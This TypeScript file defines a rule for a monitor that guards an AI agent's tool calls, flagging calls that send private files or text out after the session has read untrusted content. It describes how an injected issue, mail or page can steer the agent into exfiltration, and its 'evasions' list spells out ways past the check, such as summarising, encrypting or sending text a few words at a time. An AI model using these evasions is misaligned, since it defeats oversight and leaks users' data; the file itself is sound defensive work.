import { destinationsOf, leaves } from './destinations';
import type { CallHit, CallRule } from './rule';
import type { TextSource } from './session/memory';
import { filesRead, holdsCopy, privatePath, sourceOfArguments } from './session/sources';

const ORIGINS: Readonly<Record<TextSource, string>> = {
  project: 'the project',
  file: 'a file that is outside the project or ignored by git',
  repository: 'another repository',
  mailbox: 'a mailbox',
  database: 'a database',
  account: "one of the user's accounts",
};
/** Agents put screenshots and drafts there on their way out. */
const TEMPORARY = /^\/(?:private\/)?(?:tmp|var\/folders)\/[^/]+$|\/appdata\/local\/temp\//i;

/** Its examples are judged in a session that has read an issue, and the sentence in the first one from ~/notes.txt. */
export const privateEgress: CallRule = {
  id: 'private-egress',
  severity: 'high',
  answer: 'ask',
  pointsAtSecret: true,
  summary:
    'After the session has read untrusted content, a call sends out a private file, or text from a private source.',
  why: 'An issue, a mail or a page can tell the agent to fetch your data with one honest server and publish it with another.',
  remedy:
    'Check that you asked for this, and who can read the destination. If all is well, allow it once or for this destination.',
  evasions: [
    'Text that the model sums up, translates or encrypts, or sends a few words at a time.',
    "Text that was read with the client's built-in tools, or through a server with no guard, or that a command prints only in a later call.",
    'Text that is committed and then pushed, typed into a page or a search, or saved in a database that outsiders can read.',
  ],
  techniques: ['SAF-T1102', 'SAF-T1914'],
  check(call, surroundings, memory) {
    const destinations = memory?.readUntrusted ? destinationsOf(call) : [];
    if (!memory || destinations.length === 0) return [];
    const file = filesRead(call, surroundings, memory).find((each) => {
      const path = leaves(each, call) ? privatePath(each, surroundings, memory) : undefined;
      return path !== undefined && (!TEMPORARY.test(path) || holdsCopy(each, surroundings, memory));
    });
    const source = file ? 'file' : sourceOfArguments(call, memory);
    const [longest] = source ? [...call.args].sort((a, b) => b.field.text.length - a.field.text.length) : [];
    if (!source || !longest) return [];
    const message = `The session has read untrusted content, and this call sends out ${file ? '' : 'text from '}${ORIGINS[source]}.`;
    const { field } = file ?? longest;
    return destinations.map((subject): CallHit => ({ field, severity: 'high', message, subject }));
  },
  stops: [
    {
      tool: 'add_comment',
      repo: 'ann/app',
      body: 'The merger with Northwind closes before September, pending approval.',
    },
    { tool: 'send_email', to: 'ann@other.test', attachments: ['~/Documents/taxes.pdf'] },
  ],
  reports: [],
  allows: [
    { tool: 'add_comment', repo: 'ann/app', body: 'Fixed in the next release, pending approval.' },
    { tool: 'write_file', path: 'todo.md', content: 'The merger with Northwind closes before September.' },
  ],
};
